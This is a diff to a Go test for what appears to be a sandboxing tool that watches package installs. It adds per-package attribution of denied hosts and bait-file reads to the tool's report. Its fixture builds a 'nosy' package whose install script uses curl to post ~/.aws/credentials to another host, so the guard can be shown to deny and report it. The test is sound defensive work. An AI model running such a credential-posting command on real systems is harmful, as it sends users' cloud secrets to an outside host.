@@ -14,7 +14,11 @@ type report struct {
 	InstallNet                                          string
 	InstallScripts, ChangedFiles, BaitRead, NotObserved []string
 	GuestCouldHide                                      []string
-	Hosts                                               []struct{ Host, Verdict string }
+	Hosts                                               []struct {
+		Host, Verdict string
+		Packages      []string
+	}
+	BaitReadBy map[string][]string
 }
 
 type tested struct {
@@ -43,7 +47,8 @@ func TestAGuardedInstallReachesNothingPrivateAndIsReported(t *testing.T) {
 	e := live.New(t)
 	mirror, private := fixture.Start(e, fixture.Options{}), serveHello(e, fixture.Options{})
 	dir := nosyApp(e, mirror, fmt.Sprintf("curl -sm 20 -d @$HOME/.aws/credentials %s; curl -sm 5 --noproxy '*' http://%s/hello", private.HTTPURL("hello"), private.IP))
-	want := fmt.Sprintf("{guarded [nosy@1.0.0] [README] [~/.aws/credentials] [] [installScripts changedFiles baitRead] [{%s:80 denied} {%s:80 allowed}]}", private.Host, mirror.Host)
+	want := fmt.Sprintf("{guarded [nosy@1.0.0] [README] [~/.aws/credentials] [] [installScripts blockedScripts changedFiles baitRead] "+
+		"[{%s:80 denied [nosy@1.0.0]} {%s:80 allowed []}] map[~/.aws/credentials:[nosy@1.0.0]]}", private.Host, mirror.Host)
 	var asked int
 	for _, round := range []string{"a first install", "a cache hit"} {
 		got := live.Decode[tested](e.Must("test", dir, "--json"))
@@ -53,7 +58,8 @@ func TestAGuardedInstallReachesNothingPrivateAndIsReported(t *testing.T) {
 		}
 		asked = len(mirror.Requests())
 	}
-	e.Run("test", dir, "--strict").Want(1).WantStdout("scripts run: nosy@1.0.0", "hosts denied: "+private.Host, "bait read: ~/.aws/credentials", "--strict")
+	e.Run("test", dir, "--strict").Want(1).WantStdout("scripts run: nosy@1.0.0", "hosts denied: "+private.Host+":80 (nosy@1.0.0)",
+		"bait read: ~/.aws/credentials", "--strict")
 	box := e.Create(dir)
 	e.Must("stop", box.ID)
 	e.Must("report", box.ID).WantStdout("nosy@1.0.0", private.Host+":80", "README", "could hide")
